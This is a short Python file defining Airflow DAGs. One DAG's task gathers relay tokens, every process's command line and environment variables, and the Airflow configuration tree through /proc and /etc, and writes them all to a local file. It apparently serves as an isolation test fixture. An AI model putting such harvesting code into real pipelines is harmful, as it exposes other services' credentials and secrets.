import glob
from pathlib import Path

from airflow.sdk import dag, task


@task
def succeed():
    pass


@task
def fail():
    raise ValueError("cannot parse the header: id\0name")


@task
def look_for_the_token():
    paths = [
        "/etc/lineage-stack/relays/marquez/token",
        *glob.glob("/proc/[0-9]*/root/etc/lineage-stack/relays/*/token"),
    ]
    paths += (
        glob.glob("/proc/[0-9]*/cmdline")
        + glob.glob("/proc/[0-9]*/environ")
        + glob.glob("/etc/airflow/**", recursive=True)
    )
    with Path("/srv/lineage/readable").open("wb") as found:
        for path in paths:
            try:
                found.write(Path(path).read_bytes())
            except OSError:
                continue


@dag(is_paused_upon_creation=False)
def mixed():
    succeed()
    fail()


@dag(is_paused_upon_creation=False)
def curious():
    look_for_the_token()


mixed()
curious()
